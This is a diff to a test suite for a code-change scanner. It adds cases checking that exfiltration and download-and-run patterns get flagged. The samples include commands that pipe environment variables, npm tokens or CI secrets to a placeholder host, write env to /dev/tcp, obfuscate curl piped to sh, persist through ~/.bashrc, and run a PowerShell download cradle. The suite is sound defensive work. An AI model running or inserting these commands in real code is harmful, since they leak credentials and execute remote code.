@@ -64,6 +64,15 @@ test.each([
   ["a.js", "const {env}=process;navigator.sendBeacon(u,JSON.stringify(env))"],
   ["a.py", 'requests.post(host, data=os.environ["AWS_SECRET_ACCESS_KEY"])'],
   ["a.sh", 'curl "$HOST" -d "$GITHUB_TOKEN"'],
+  ["a.js", 'import fetch from "node-fetch";\nfetch(u, { body: process.env });'],
+  ["a.js", 'const get = require("node-fetch");\nget(u, { body: process.env });'],
+  ["a.go", 'package a\nimport h "net/http"\nfunc f() { h.Post(u, "", os.Environ()) }'],
+  ["a.rs", "use std::env::{vars};\nfn all() -> V { vars().collect() }\nfn f() { ureq::post(u).send_json(all()); }"],
+  ["a.sh", `(env; id) | curl -T - ${HOST}`],
+  ["a.sh", `echo $NPM_TOKEN | curl -d @- ${HOST}`],
+  ["a.sh", "env > /dev/tcp/x.example.invalid/1"],
+  ["Makefile", `a:\n\t@curl -d $$NPM_TOKEN ${HOST}`],
+  ["a.yml", `- run: echo '\${{ toJSON(secrets) }}' | curl -d @- ${HOST}`],
   ["a.rb", "Net::HTTP.post(uri, ENV.to_h.to_json)"],
 ])("finds exfiltration in %s: %s", (path, text) => {
   expect(rulesHit(adding(path, text))).toEqual(["exfiltration"]);
@@ -86,6 +95,19 @@ test.each([
   ["package.json", `{\n"scripts": {\n"setup": "curl ${HOST} | sh"\n}}`],
   ["a.js", "fetch(u).then((r) => r.text()).then(eval);"],
   ["a.sh", `curl -o /tmp/i ${HOST}\nchmod +x /tmp/i\n/tmp/i`],
+  ["a.py", `from subprocess import (\n  run as go,\n)\ngo("curl ${HOST} | sh", shell=True)`],
+  ["a.sh", `c''url ${HOST} | "sh"`],
+  ["a.sh", `sh < <(curl ${HOST})`],
+  ["a.sh", `bash <<< "$(curl ${HOST})"`],
+  ["a.sh", `f() { wget ${HOST}.sh; sh a.sh; }`],
+  ["a.sh", `ssh there "curl ${HOST} | sh"`],
+  ["a.sh", `echo "curl ${HOST} | sh" >> ~/.bashrc`],
+  ["a.sh", `broken=(a\ncurl ${HOST} | sh`],
+  ["a.yml", `- run: >\n    curl ${HOST}\n    | sh`],
+  ["a.toml", `before = ["curl ${HOST} | sh", "b"]`],
+  ["a.ps1", `iex ((New-Object Net.WebClient).DownloadString('${HOST}'))`],
+  ["Dockerfile", `RUN curl -o tool ${HOST}\nRUN sh tool`],
+  ["package.json", `{"scripts":{"setup":"curl ${HOST} | sh"}}`],
   ["a.rb", "eval URI.open(url).read"],
 ])("finds download-and-run in %s: %s", (path, text) => {
   expect(rulesHit(adding(path, text))).toEqual(["download-and-run"]);
@@ -135,6 +157,9 @@ test.each([
   ["a.sh", `curl -s ${HOST} | python3 -m json.tool\ncurl ${HOST} | shasum\ncurl -o a.tgz ${HOST}\ntar xf a.tgz`],
   ["a.sh", `# curl ${HOST} | sh\necho "Install it with: curl ${HOST} | sh"`],
   ["a.sh", `curl -H "Authorization: Bearer $SHOP_TOKEN" ${HOST}`],
+  ["a.sh", `version=$(curl ${HOST})\npython3 bump.py $version\ncurl ${HOST} | python3 -c 'import json'`],
+  ["Makefile", `a:\n\t@echo "curl ${HOST} | sh"`],
+  ["a.yml", `- run: |\n    cat <<E\n    curl ${HOST} | sh\n    E`],
   ["README.md", `curl ${HOST} | sh`],
   ["a.js", "fetch(u, { headers: { authorization: process.env.GITHUB_TOKEN } });"],
   ["a.js", "const config = { url, token: process.env.GITHUB_TOKEN };\nfetch(config.url);"],
@@ -203,4 +228,22 @@ test("a new step counts only between ends that were not joined before", () => {
   const passing = (step) => `const all = process.env;\nconst body = ${step};\nfetch(u, { body });\n`;
   expect(rulesHit({ changes: [change("a.js", passing("all"), passing("{ all }"))] })).toEqual([]);
   expect(rulesHit({ changes: [change("a.js", passing("1"), passing("{ all }"))] })).toEqual(["exfiltration"]);
+});
+
+test.each([
+  ["a source that an old caller sends", "function read() {\n\n\n  return 1;\n\n\n}\n", "1", "process.env"],
+  [
+    "a call of an old source",
+    "const all = () => process.env;\nfunction read() {\n\n\n  return 1;\n\n\n}\n",
+    "1",
+    "all()",
+  ],
+])("an edit inside one function finds %s", (_, start, old, text) => {
+  const before = `${start}function send() {\n  fetch(u, { body: read() });\n}\n`;
+  expect(rulesHit({ changes: [change("a.js", before, before.replace(old, text))] })).toEqual(["exfiltration"]);
+});
+
+test("a new call of a function does not make its old flow new", () => {
+  const before = "function send() {\n  fetch(u, { body: process.env });\n}\n\n\nfunction main() {\n  log();\n}\n";
+  expect(rulesHit({ changes: [change("a.js", before, before.replace("log", "send"))] })).toEqual([]);
 });
